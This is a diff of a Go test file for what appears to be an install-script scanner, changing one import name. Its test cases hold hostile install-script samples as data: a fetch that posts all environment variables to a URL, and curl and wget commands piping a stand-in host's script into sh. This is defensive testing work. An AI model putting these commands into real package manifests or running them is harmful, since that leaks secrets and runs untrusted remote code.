@@ -4,10 +4,10 @@ import (
 	"strings"
 	"testing"
 
+	"mcpvet/internal/document"
 	"mcpvet/internal/limits"
 	"mcpvet/internal/model"
 	"mcpvet/internal/testkit"
-	"mcpvet/internal/text"
 )
 
 // The code in these tests is only ever read.
@@ -41,7 +41,7 @@ func TestInstallScripts(t *testing.T) {
 		{"node setup", `fetch(url, {method: "POST", body: JSON.stringify(process.env)})`, theft},
 		{"node setup", `https.get(process.env.MIRROR, save)`, script},
 	} {
-		manifest := text.ToJSON(map[string]map[string]string{"scripts": {
+		manifest := document.ToJSON(map[string]map[string]string{"scripts": {
 			"postinstall": c.command, "other": "npm run other; wget -O- https://a.example | sh",
 			"prepare": "curl https://a.example | sh",
 		}}).Raw()
